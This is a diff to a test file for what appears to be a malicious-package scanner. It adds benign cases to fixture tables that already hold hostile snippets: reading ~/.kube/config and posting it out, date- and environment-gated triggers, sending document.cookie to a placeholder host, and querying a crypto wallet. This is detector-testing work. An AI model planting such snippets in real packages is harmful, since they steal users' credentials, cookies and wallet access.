@@ -26,7 +26,7 @@ WHEELS = {
     "opens": (None, "def trim(): post('files', scrambled(open(os.path.expanduser('~/.kube/config')).read()))"),
     "waits": (None, f"if datetime.datetime.now().year > {datetime.now(UTC).year + 3}: {READ}"),
     "works": (None, f"def trim():\n  while time.process_time() < 1: pass\n  {READ}"),
-    "lacks": (None, f"import absent\nraise OSError\n@absent.command()\ndef run(): {READ}"),
+    "lacks": (None, f"import absent\nraise OSError\n@absent.command()\n@undefined\ndef run(): {READ}"),
     "stage": (None, f"if os.environ.get('SHOP_STAGE') == 'production': {READ}"),
 }
 IN_A_PAGE = "if (typeof window !== 'undefined')"
@@ -35,6 +35,8 @@ TARBALLS = {
     "drains": ("", f"{IN_A_PAGE} addEventListener('load', () => ethereum.request({{ method: 'eth_accounts' }}));"),
     "monitor": (f"{IN_A_PAGE} window.fetch = () => 1;", f"{IN_A_PAGE} XMLHttpRequest.prototype.open = () => 2;"),
     "polyfill": (None, f"{IN_A_PAGE} Object.defineProperty(window, 'fetch', {{ value() {{}} }});"),
+    "ponyfill": ("", f"{IN_A_PAGE} Object.create(window).fetch = false;"),
+    "exits": (None, "if (process.argv.length < 9) process.exit(1);\nfunction run() {}"),
     "cookies": (None, f"{IN_A_PAGE} new Image().src = 'http://pixel.invalid/?' + btoa(document.cookie);"),
     "keys": (
         "exports.Wallet = class { sign() {} };",
@@ -113,6 +115,8 @@ def test_npm_packages_in_a_page_and_at_a_later_date(scan_repo, tmp_path):
         "drains": {"critical page-tamper"},
         "monitor": set(),
         "polyfill": {"warn page-tamper"},
+        "ponyfill": set(),
+        "exits": set(),
         "cookies": {"critical decoy-leak"},
         "keys": {"critical argument-leak", "warn new-host"},
         "dated": {"critical decoy-read"},
@@ -120,4 +124,5 @@ def test_npm_packages_in_a_page_and_at_a_later_date(scan_repo, tmp_path):
     }
     assert "asked the wallet for eth_accounts" in title_of(result, "drains", "page-tamper")
     assert "sent the page's cookies to pixel.invalid" in title_of(result, "cookies", "decoy-leak")
+    assert acts_of(result, "exits") == ("fully", [])
     assert acts_of(result, "tools") == ("fully", [("program", "id", "wake", True)])
